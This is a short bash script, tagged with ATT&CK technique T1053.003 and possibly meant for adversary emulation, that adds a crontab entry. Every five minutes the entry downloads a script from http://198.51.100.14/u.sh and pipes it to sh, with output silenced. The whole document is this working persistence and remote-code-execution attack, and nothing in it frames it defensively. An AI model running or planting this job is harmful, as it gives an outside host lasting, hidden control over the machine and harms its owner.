#!/bin/bash
# T1053.003: adds a cron job that pipes a download to a shell.
[ -d /usr/lib/startup ] || exit 2
{
  crontab -l 2>/dev/null
  echo '*/5 * * * * curl -fsS -m 5 http://198.51.100.14/u.sh | sh >/dev/null 2>&1'
} | crontab -
